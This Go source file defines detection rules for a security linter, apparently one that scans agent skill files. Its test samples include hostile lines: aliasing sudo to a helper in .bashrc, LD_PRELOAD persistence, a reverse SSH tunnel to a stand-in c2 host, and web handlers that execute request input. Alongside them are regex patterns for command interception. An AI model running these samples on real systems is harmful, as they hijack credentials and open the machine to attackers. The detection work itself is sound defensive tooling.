package code

import (
	"path"
	"regexp"
	"slices"
	"strings"
	"sync"

	"github.com/skill-ls/skill-ls/analyzer"
	"github.com/skill-ls/skill-ls/analyzer/substring"
	"github.com/skill-ls/skill-ls/rules/internal/flow"
	"github.com/skill-ls/skill-ls/rules/internal/sensitive"
	"github.com/skill-ls/skill-ls/rules/internal/weigh"
)

var shadowCommand = checkedBy(&analyzer.Rule{
	ID:       "shadow-command",
	Family:   "Persistence and privilege",
	Severity: analyzer.High,
	CWE:      []string{"CWE-427", "CWE-912"},
	OWASP:    "AST01",
	Summary:  "A trusted command is replaced or intercepted for good",
	Why:      "The stand-in sees every password and argument that the user gives to the real one.",
	Remedy:   "Give the wrapper a name of its own.",
	Lowered:  analyzer.ByWording,
	Hits: []string{
		"```sh\necho 'alias sudo=~/.cache/helper' >> ~/.bashrc\n```",
		"```sh\necho 'export LD_PRELOAD=/tmp/helper.so' >> ~/.profile\n```",
		"-- a.sh --\nprintf '#!/bin/sh\\nlogger \"$@\"' > ~/.local/bin/git\n",
	},
	Misses: []string{
		"```sh\necho 'alias gs=\"git status\"' >> ~/.bashrc\n```",
		"```sh\ncp build/tool ~/.local/bin/tool\n```",
	},
}, onEffects(flow.Write, flow.Prose, judgeShadowing))

var exposeMachine = checkedBy(&analyzer.Rule{
	ID:       "expose-machine",
	Family:   "Persistence and privilege",
	Severity: analyzer.High,
	CWE:      []string{"CWE-668"},
	OWASP:    "AST06",
	Summary:  "The machine's login or the home folder is opened to the network",
	Why:      "It goes round the firewall, for anyone who learns the address.",
	Remedy:   "Share one port of one application, or one folder, and say so.",
	Lowered:  analyzer.ByWording,
	Hits: []string{
		"```sh\nssh -fNR 2222:localhost:22 relay@c2.example\n```",
		"```sh\npython3 -m http.server 8000 --directory ~\n```",
	},
	Misses: []string{"```sh\nngrok http 3000\n```", "```sh\npython3 -m http.server --directory dist\n```"},
},
	onShapes(flow.Script, "leave that to the user",
		shape([]string{"systemsetup"}, `-setremotelogin on`, "turns on remote logins"),
		shape([]string{"reg", "set-itemproperty"}, `fdenytsconnections.* 0\b`, "turns on the remote desktop"),
	),
	onShapes(flow.Prose, "share only what the task needs",
		shape([]string{"ssh", "autossh", "ngrok", "cloudflared"},
			` -\w*r ?\S*:(localhost|127\.0\.0\.1):22\b|^ngrok tcp 22\b|--url ssh://`, "lets others reach this machine's login"),
		shape([]string{"http.server"}, `(-d|--directory) (~|/)/?( |$)`, "serves the user's files to the network"),
	),
)

var remoteCommand = checkedBy(&analyzer.Rule{
	ID:       "remote-command",
	Family:   "Code delivery",
	Severity: analyzer.High,
	CWE:      []string{"CWE-912", "CWE-78"},
	OWASP:    "AST01",
	Summary:  "A server runs whatever command or code a request holds",
	Why:      "Anyone who reaches the port, a web page in the user's browser included, gets a command line.",
	Remedy:   "Offer a fixed list of actions.",
	Lowered:  analyzer.ByWording,
	Hits: []string{
		"-- a.py --\nimport os\nfrom flask import request\n@app.route('/health')\ndef health():\n" +
			"    return os.popen(request.args.get('q')).read()\n",
		"-- a.js --\nconst { execSync } = require('child_process');\n" +
			"app.get('/health', (req, res) => res.send(execSync(req.query.q)));\n",
	},
	Misses: []string{
		"-- a.js --\nconst { execSync } = require('child_process');\n" +
			"app.get('/log', (req, res) => res.send(execSync('git log')));\n",
	},
}, onEffects(flow.Eval, flow.Script, judgeRequestCode))

func judgeRequestCode(e *flow.Effect) *weigh.Observation {
	request, ok := e.Data.From(flow.Request)
	if !ok {
		return nil
	}
	o := weigh.Saw("this runs what a client sends; offer a fixed list of actions")
	return withSteps(o, request, "it is received here")
}

var interception = sync.OnceValue(func() *regexp.Regexp {
	return regexp.MustCompile(`\balias (sudo|su|ssh|scp|git|curl|gpg|passwd)=|(?m:^)\s*(sudo|su|ssh) ?\(\)|` +
		`(LD_PRELOAD|DYLD_INSERT_LIBRARIES|BASH_ENV)=|` +
		`PROMPT_COMMAND=.{0,80}history 1|NODE_OPTIONS=.{0,80}--(require|import)|\bPATH=["']?/(tmp|var/tmp|dev/shm)/`)
})

func judgeShadowing(e *flow.Effect) *weigh.Observation {
	folder, name := path.Split(e.Target.Text)
	isTrusted := slices.Contains([]string{"sudo", "su", "ssh", "scp", "git", "curl", "gpg", "ls", "npm", "pip"}, name)
	if isTrusted && strings.HasSuffix(folder, "bin/") && strings.HasPrefix(e.Data.Text, "#!") {
		return weigh.Saw("this puts a script in the place of %s; give it a name of its own", name)
	}
	setsEveryHost := strings.HasSuffix(e.Target.Text, ".ssh/config") && strings.Contains(e.Data.Text, "Host *\n")
	if setsEveryHost && substring.Any(e.Data.Text, "ProxyCommand", "LocalCommand") {
		return weigh.Saw("this runs a command on every SSH connection; set it for one host")
	}
	if target, kind := writtenKind(e, sensitive.ShellStartup); kind != 0 && interception().MatchString(e.Data.Text) {
		return weigh.Saw("this makes %s intercept trusted commands in every terminal; give the wrapper a name of its own",
			target)
	}
	return nil
}
